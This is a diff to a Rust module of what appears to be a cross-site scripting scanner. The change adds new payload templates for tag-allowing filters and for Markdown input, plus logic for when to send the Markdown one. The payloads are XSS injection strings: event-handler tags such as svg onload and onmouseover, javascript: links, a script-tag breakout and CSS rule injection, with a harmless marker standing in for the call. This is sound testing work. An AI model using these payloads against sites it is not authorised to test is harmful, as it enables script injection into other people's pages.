@@ -1,6 +1,9 @@
 //! The ways out of each place in a page where text can land, and whether one of them worked.
 
-use super::landing::{Landing, contents, is_based_on, loads_script, runs, submits_to};
+use super::{
+    Experiment,
+    landing::{Landing, contents, is_based_on, loads_script, runs, submits_to},
+};
 use crate::model::script::{Syntax, syntax_at};
 use crate::model::{Response, marker};
 
@@ -10,16 +13,20 @@ const ADDRESS_PAYLOAD: &str = "javascript:CALL";
 /// Here the made-up name is that of a host which cannot exist.
 const SOURCE_PAYLOAD: &str = "//CALL.invalid/";
 const FORM_PAYLOAD: &str = "//CALL.invalid/form";
+/// For a filter that keeps a few tags with all their attributes, or that only knows a tag by its end.
+const ALLOWED_TAGS_PAYLOAD: &str = "<b onmouseover=CALL>x</b><a onmouseover=CALL>x</a><i onmouseover=CALL ";
+/// A bracket would end the link, so the made-up name stands alone.
+const MARKDOWN_PAYLOAD: &str = r#" [x](javascript:CALL) [x](https://parapet.invalid/"onmouseover="CALL)"#;
 /// A rule for a made-up element, after the end of whatever selector or declaration the value stands in.
 const STYLE_PAYLOAD: &str = "]{};}CALL{order:0}";
 
-pub(crate) fn payloads(landing: &Landing) -> Vec<String> {
+fn payloads(landing: &Landing) -> Vec<String> {
     let element = |closer: &str| {
         vec![format!("{closer}<svg onload=CALL>"), format!("{closer}<DeTaIlS open oNtOgGlE=CALL>")]
     };
     let fixed = |payloads: &[&str]| payloads.iter().map(|payload| payload.to_string()).collect();
     match landing {
-        Landing::Text => element(""),
+        Landing::Text => [element(""), fixed(&[ALLOWED_TAGS_PAYLOAD])].concat(),
         Landing::RawText(name) => {
             [element(&format!("</{name}>")), fixed(if name == "style" { &[STYLE_PAYLOAD] } else { &[] })]
                 .concat()
@@ -40,6 +47,17 @@ pub(crate) fn payloads(landing: &Landing) -> Vec<String> {
             [script_payloads(*syntax), fixed(&["</script><svg onload=CALL>"])].concat()
         }
     }
+}
+
+/// [`payloads`], and those that are worth a request for this input.
+pub(crate) fn payloads_for(experiment: &Experiment<'_>, landing: &Landing) -> Vec<String> {
+    let may_be_markdown = *landing == Landing::Text && (experiment.is_full() || shows_markdown(experiment));
+    payloads(landing).into_iter().chain(may_be_markdown.then(|| MARKDOWN_PAYLOAD.into())).collect()
+}
+
+/// Whether the application's own value has a link or an emphasis in Markdown.
+pub(crate) fn shows_markdown(experiment: &Experiment<'_>) -> bool {
+    ["](", "**"].iter().any(|sign| experiment.original.contains(sign))
 }
 
 fn script_payloads(syntax: Syntax) -> Vec<String> {
@@ -83,7 +101,8 @@ impl Attempt {
             let address = template.replace(CALL, &marker());
             return Self { value: address.clone(), payload: address.clone(), call: address };
         }
-        let call = if template == STYLE_PAYLOAD { marker() } else { format!("{}()", marker()) };
+        let is_bare = [STYLE_PAYLOAD, MARKDOWN_PAYLOAD].contains(&template);
+        let call = if is_bare { marker() } else { format!("{}()", marker()) };
         let payload = template.replace(CALL, &call);
         // Keeping the original value gets past validation, but an address must begin with its scheme.
         let start = if template == ADDRESS_PAYLOAD {
